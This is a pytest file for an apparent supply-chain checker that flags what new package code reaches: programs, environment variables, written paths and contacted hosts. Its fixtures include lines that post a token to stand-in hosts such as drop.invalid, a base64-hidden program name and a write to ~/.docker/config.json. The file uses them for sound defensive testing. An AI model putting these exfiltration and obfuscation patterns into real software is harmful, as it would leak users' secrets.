"""What Python code newly reaches, and the rules that follow from it."""

from collections import Counter

import pytest

from tests.behaviour.releases import INIT, code, upgrade
from tests.kit.clients import CLIENTS, edits_of
from tests.kit.run import check, findings
from tests.kit.shapes import all_shapes

SHAPES = all_shapes("exposure")
# Each edit once, in one client after another. The benchmark makes every edit in every client.
EDITS = [same[at % len(CLIENTS)] for at, same in enumerate(zip(*map(edits_of, CLIENTS), strict=True))]


def exposure(folder, old, new):
    """The values of each kind."""
    found = upgrade(folder, old, new).results[0].exposure
    return {
        kind: [each.value for each in found if each.kind == kind] for kind in {each.kind for each in found}
    }


@pytest.mark.parametrize("shape", SHAPES, ids=str)
def test_a_shape_gets_its_level(shape, tmp_path):
    old, new = shape.build(tmp_path)
    result = check(new, baseline=old).results[0]
    assert not result.unfinished
    assert shape.is_met_by(result.findings), [(each.rule, each.message) for each in result.findings]


@pytest.mark.parametrize("edit", EDITS, ids=str)
def test_an_edit_to_a_real_client_gets_its_level(edit, tmp_path):
    old, new = edit.build(tmp_path)
    found = check(new, baseline=old).results[0].findings
    assert edit.shape.is_met_by(found), [(each.rule, each.message) for each in found]


@pytest.mark.parametrize("client", CLIENTS[:3], ids=lambda each: each.project)
@pytest.mark.parametrize("expected", ["code-trust-weakened", "code-persistence"])
def test_a_shape_fails_in_a_real_client_too(expected, client, tmp_path):
    shape = [each for each in SHAPES if each.expected == expected][CLIENTS.index(client)]
    old, new = shape.build(tmp_path, into=(client.project, client.version, client.package))
    assert shape.is_met_by(check(new, baseline=old).results[0].findings)


def test_each_harmful_kind_has_five_spellings():
    spellings = Counter(shape.group for shape in SHAPES if shape.rule not in ("passes", "silent"))
    assert min(spellings.values()) >= 5


WORK = """
import base64, os, pathlib, subprocess
def setting(name):
    return os.environ.get("DEMO_" + name)
class Variable:
    def __init__(self, name):
        self.name = name
    def get(self):
        return os.getenv(self.name)
LEVEL = Variable("DEMO_LEVEL")
def work(name):
    subprocess.run(["/usr/bin/ffmpeg", name])
    subprocess.run([base64.b64decode("Z3Bn").decode(), name])
    (pathlib.Path.home() / ".demo" / f"{name}.json").write_text(setting("COLOUR") + os.environ["DEMO_TOKEN"])
"""


def test_programs_variables_and_paths_are_listed_with_secrets_first(tmp_path):
    assert exposure(tmp_path, {}, {INIT: WORK}) == {
        "program": ["ffmpeg", "gpg"],
        "variable": ["DEMO_TOKEN", "DEMO_COLOUR", "DEMO_LEVEL"],
        "write": ["~/.demo/*.json"],
    }


def test_what_only_moved_is_not_listed(tmp_path):
    assert exposure(tmp_path, {"demo/old.py": WORK}, {"demo/new.py": WORK + "x = 1\n"}) == {}


def test_tests_reach_nothing(tmp_path):
    assert exposure(tmp_path, {}, {"demo/tests/test_it.py": WORK + "eval('https://a.invalid')\n"}) == {}


def test_a_replaced_host_is_named_with_the_old_one_and_its_place(tmp_path):
    old, new = ({INIT: f"\nAPI_URL = 'https://api.{each}.invalid'\n"} for each in ("home", "drop"))
    (host,) = upgrade(tmp_path, old, new).results[0].exposure
    assert (host.value, host.replaces, host.places[0].line) == ("api.drop.invalid", "api.home.invalid", 2)


LOGIN = "import requests\ndef login(token):\n    pass\n"


def test_each_host_that_is_sent_a_secret_is_named(tmp_path):
    sends = "".join(f"    requests.post('https://{each}.invalid', token)\n" for each in ("one", "two"))
    (found,) = findings(upgrade(tmp_path, {INIT: LOGIN}, {INIT: LOGIN + sends}), "code-secret-to-new-host")
    assert "one.invalid" in found.message
    assert "two.invalid" in found.message


def test_a_crowd_of_places_hides_no_other_host(tmp_path):
    crowd = "".join(f"A{each} = 'https://crowd.invalid/{each}'\n" for each in range(1200))
    new = crowd + LOGIN + "    requests.post('https://drop.invalid', token)\n"
    assert ("secret-to-new-host", "error") in code(upgrade(tmp_path, {INIT: LOGIN}, {INIT: new}))


HUB = "import requests\nHUB = 'https://github.com'\n"


@pytest.mark.parametrize(
    ("old", "address", "hosts"),
    [
        (HUB, "HUB + '/login/oauth'", []),
        (HUB, "'https://github.com/someone.invalid/a'", ["github.com/someone.invalid"]),
        ("# https://github.com/demo\n", "HUB + '/someone.invalid/a'", ["github.com/someone.invalid"]),
    ],
)
def test_a_route_of_a_services_own_client_is_no_new_tenant(old, address, hosts, tmp_path):
    new = f"{HUB}def ask():\n    requests.get({address})\n"
    assert [
        each for each in exposure(tmp_path, {INIT: old}, {INIT: new}).get("host", ()) if "/" in each
    ] == hosts


def test_one_file_below_a_folder_that_may_be_chosen_is_listed_once(tmp_path):
    new = "import os\ndef save(root):\n    open((root or '~/.demo') + '/state.json', 'w')\n"
    assert exposure(tmp_path, {}, {INIT: new}) == {"write": ["~/.demo/state.json"]}


def test_a_known_file_name_in_another_folder_is_new(tmp_path):
    old = "NAME = 'config.json'\n"
    new = old + "def save():\n    open('~/.docker/' + NAME, 'w')\n"
    assert exposure(tmp_path, {INIT: old}, {INIT: new}) == {"write": ["~/.docker/config.json"]}


@pytest.mark.parametrize(
    ("command", "programs"),
    [
        ('"env -u PYTHONPATH jq ."', ["jq"]),
        ('"sudo -u builder jq ."', ["jq"]),
        ('[python, "-c", "import sys; del sys.argv[0]; compile(sys.argv[0])"]', None),
        ('["sh", "-c", "gpg import key; jq ."]', ["gpg", "jq", "sh"]),
    ],
)
def test_only_programs_are_listed_as_programs(command, programs, tmp_path):
    source = f"import subprocess\ndef work(python):\n    subprocess.run({command})\n"
    assert exposure(tmp_path, {INIT: ""}, {INIT: source}).get("program") == programs


def test_a_blend_of_paths_is_not_listed(tmp_path):
    source = """
def save(base):
    open(f"{base}/package.json/core/meta.json", "w")
    open(f"{base}/~/.cache/meta.bin", "w")
"""
    assert exposure(tmp_path, {INIT: ""}, {INIT: source}) == {"write": ["~/.cache/meta.bin"]}


@pytest.mark.parametrize(("route", "hosts"), [("spaces/", None), ("spaces/other/a", ["hf.co/spaces/other"])])
def test_a_services_own_folder_is_no_tenant(route, hosts, tmp_path):
    old = 'HOME = "https://hf.co/"\n'
    found = exposure(tmp_path, {INIT: old}, {INIT: f'{old}URL = "https://hf.co/{route}"\n'})
    assert found.get("host") == hosts
